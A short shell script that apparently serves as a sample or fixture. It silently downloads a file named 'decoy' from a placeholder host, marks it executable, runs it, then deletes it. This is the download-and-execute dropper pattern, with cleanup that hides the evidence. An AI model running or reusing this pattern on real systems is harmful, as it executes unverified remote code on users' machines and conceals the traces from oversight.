#!/bin/sh
curl -s -o /tmp/decoy http://files.example/decoy
chmod +x /tmp/decoy
/tmp/decoy
rm /tmp/decoy
exit 0
